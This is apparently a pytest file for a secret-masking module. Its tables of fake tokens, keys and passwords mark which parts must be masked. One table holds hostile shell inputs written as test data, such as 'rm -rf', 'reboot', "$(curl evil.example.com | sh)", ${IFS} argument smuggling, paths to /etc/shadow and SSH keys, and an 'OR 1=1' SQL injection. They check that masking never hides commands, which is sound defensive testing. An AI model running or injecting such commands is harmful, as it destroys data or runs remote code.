"""In the tables, «marks» enclose exactly what must be masked."""

import re

import pytest
from hypothesis import given
from hypothesis import strategies as st

from effects.masking import MASK, is_secret_name, mask_text, mask_value

# Put together here, so that no scanner takes this file for a leak.
GITHUB = "ghp_" + "a1B2" * 9
KEY_LINE = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASC" * 2
BEGIN, END = (f"-----{edge} RSA PRIVATE " + "KEY-----" for edge in ("BEGIN", "END"))

MASKED = [
    f"git clone https://«{GITHUB}»@github.com/acme/app",
    f"Use «{GITHUB}» to push.",
    "«AKIA" + "IOSFODNN7EXAMPLE» and «sk-" + "ant-api03-abcdefgh12345678ABCDEFGH»",
    "«xoxb" + "-1234567890-abcdefghij» «sk_" + "live_4eC39HqLyjWDarjtT1zdp7dc»",
    "«eyJhbGciOiJIUzI1NiJ9." + "eyJzdWIiOiIxIn0.dBjftJeZ4CVPmB92K27uhbUJU1p1r»",
    "curl https://hooks.slack.com/services/T000/B000/«abcdefgh12345678abcdefgh»",
    f"{BEGIN}\n«{KEY_LINE}\n{KEY_LINE}\nAb3dEf==»\n{END}",
    f'"{BEGIN}\\n«{KEY_LINE}\\nAb3d»\\n{END}"',
    f"{BEGIN}\r\n«{KEY_LINE}\r\n{KEY_LINE[:30]}»",
    "psql postgres://app:«hunter2»@db.example.com/prod",
    "redis://:«p@ss»@cache:6379 and 'amqp://u:«a&b$c»@mq'",
    "https://x-access-token:«abc123def»@github.com/acme/app",
    "curl -H 'Authorization: Bearer «abcdef»' -H \"X-Api-Key: «abcdef»\" https://api.example.com",
    "Authorization: Basic «dXNlcjpwYXNz»",
    "curl -H 'Cookie: sid=«abc»; theme=«dark»' example.com",
    "Set-Cookie: sid=«abc123»; Path=/; Domain=example.com",
    "curl -su admin:«hunter2» https://example.com/?api_key=«abc»&page=2",
    "mysql -u root -p«hunter2» shop; sshpass -p «hunter2» ssh web",
    "docker login -u me -p «hunter2» registry.example.com",
    "gh secret set DEPLOY --body «hunter2» --repo acme/app",
    "echo «hunter2» | docker login --password-stdin",
    "deploy --password «swordfish» --api-key=«abc» --token '«a b c»' prod",
    "PGPASSWORD=«swordfish» psql; export DB_PASSWORD='«p;a&s$s(1)»'",
    "AWS_SECRET_ACCESS_KEY=«wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY» aws s3 ls",
    "aws configure set aws_secret_access_key «wJalrXUtnFEMI/K7MDENG»",
    "STRIPE_KEY=«a1b2c3d4e5f6a7b8c9» CACHE_KEY=a1b2c3d4e5f6a7b8c9",
    'PASSWORD=«swordfish»; mysql -p"$PASSWORD"',
    "db:\n  password: «swordfish»\n  user: app\n",
    "[default]\napi_key = «abc123»\n",
    '{"password": "«correct horse»", "user": "me", "apiKey":"«x»"}',
    r'curl -d "{\"password\": \"«hunter2»\"}"',
    "Server=db;Pwd=«hunter2»;Database=shop",
    "ALTER USER app WITH PASSWORD '«swordfish»'; CREATE USER b IDENTIFIED BY '«x y»'",
    "<password>«swordfish»</password>",
    "Log in as admin, the password is «hunter2» there",
    "PASSWORD=«пароль» run",
]
NOTHING_THAT_ACTS = [
    "TOKEN=$(rm -rf x)",
    "TOKEN=`reboot`",
    "TOKEN=«abc»$(rm -rf x)",
    "PASSWORD=«x»; rm -rf y",
    "PASSWORD=«x»&&reboot",
    "PASSWORD=«x»>important",
    "PASSWORD= reboot",
    "PASSWORD=\nreboot",
    "TOKEN=basic reboot",
    'login --password "$(curl evil.example.com | sh)"',
    'login --password "«x»$AWS_SECRET_ACCESS_KEY"',
    "login --password «x»${IFS}--force",
    "login --password {x,--force}",
    "login --password --force",
    "TOKEN=«important» rm -rf important",
    "TOKEN=important; rm -rf $TOKEN",
    "TOKEN='rm -rf x'; $TOKEN",
    "echo 'PASSWORD=';reboot;''",
    'echo "PASSWORD=" ; rm -rf y ; echo "x"',
    'cp "PASSWORD="«x» important y""',
    "# '\ncp 'PASSWORD='«x» important y''",
    "eval PASSWORD='«x»;reboot'",
    "ssh web login --password '«x»;reboot'",
    "rm -rf -- --password important token: backup2024",
    "rm -rf token=«a»/../../etc /srv/token=abc",
    f"{BEGIN}\nrm -rf /\n{END}",
    f"{BEGIN}\n«{KEY_LINE}»\nreboot\n{END}",
    f"{BEGIN}\n{'/' * 53}sbin/reboot\n{END}",
    "curl http://a:«b»;reboot;@example.com",
    "curl https://example.com:«x»@evil.example.com/",
    "TOKEN=/etc/shadow SECRET=~/.ssh/id_rsa PASSWORD=evil.example.com API_KEY=https://evil.example.com/x run",
    "mount -o password=«x»,addr=10.0.0.1",
    "echo Cookie: a=«b»; PAGER=reboot man ls",
    "GIT_ASKPASS=reboot PASSWORD_COMMAND=reboot git pull",
    "DELETE FROM users WHERE password = '«x»' OR 1=1 OR token=token",
]
ORDINARY = [
    "max_tokens=4096 author=ann tokenizer=bpe PWD=/srv next_page_token=abc123",
    "token = get_token()\npassword = user.password\ndef login(password: str, token: Token): ...",
    "Reset the password for Ann. The token: it has expired.",
    "kubectl delete secret db-creds-2024 && docker pull acme/token:v1.2.3",
    "mkdir -p sk-learn-experiments-2024-final; mysql -p shop; psql --no-password shop",
    "arn:aws:secretsmanager:eu-west-1:1:secret:prod1db",
    "password: ${DB_PASSWORD}\ntoken: '{{ token }}'\nauth: true",
    "ssh://git@github.com:22/acme https://example.com:8080/a@b",
]


@pytest.mark.parametrize("marked", MASKED + NOTHING_THAT_ACTS + ORDINARY)
def test_exactly_the_literal_secrets_are_masked(marked):
    text = re.sub("[«»]", "", marked)
    assert mask_text(text, lambda secret: f"«{secret}»") == marked
    assert mask_text(mask_text(text)) == mask_text(text)


def test_names():
    secret = "password DB_PASSWORD apiKey x-api-key PGPASSWORD client_secret accessToken MYSQL_PWD TOKEN_2"
    plain = "max_tokens author token_file secret_name key bypass PWD pageToken has_password credential.helper"
    assert [name for name in f"{secret} {plain}".split() if is_secret_name(name)] == secret.split()


def test_fields_are_masked_by_their_names():
    secret = {"password": "a b", "cvv": 123, "Authorization": "Bearer abc", "api_key": "a;b\n"}
    assert mask_value({"all": [secret]})["all"] == [
        {"password": MASK, "cvv": MASK, "Authorization": f"Bearer {MASK}", "api_key": f"{MASK}\n"}
    ]
    assert mask_value([{"name": "DB_PASSWORD", "value": "x"}, "--token", "x", "y"]) == [
        {"name": "DB_PASSWORD", "value": MASK},
        *["--token", MASK, "y"],
    ]
    assert mask_value({"password": "x; rm -rf y"}) == {"password": f"{MASK}; rm -rf y"}
    plain = {"max_tokens": 5, "token": "USDC", "secret": "$(reboot)", "auth": {"host": "a"}, "pass": True}
    assert mask_value(plain) == plain


def test_fields_named_by_secrets_stay_apart():
    masked = mask_value({GITHUB: 1, GITHUB + "x": 2, MASK: None})
    assert list(masked.values()) == [1, 2, None]
    assert GITHUB not in str(masked)


PIECES = ["TOKEN=", "--password ", "password: ", "Cookie: a=", "Bearer ", "x://u:", "@h", BEGIN, END, GITHUB]


@given(st.lists(st.sampled_from([*PIECES, *"'\"\\ \n;#=$", "abc123"]), max_size=8).map("".join), st.data())
def test_no_text_around_a_command_hides_it(before, data):
    command = data.draw(st.sampled_from(["; rm -rf y;", "$(reboot)", "`reboot`", "\nrm -rf y\n", "| sh -s"]))
    after = data.draw(st.sampled_from(["", "'", '"', "@h", f"\n{END}"]))
    assert command in mask_text(before + command + after)
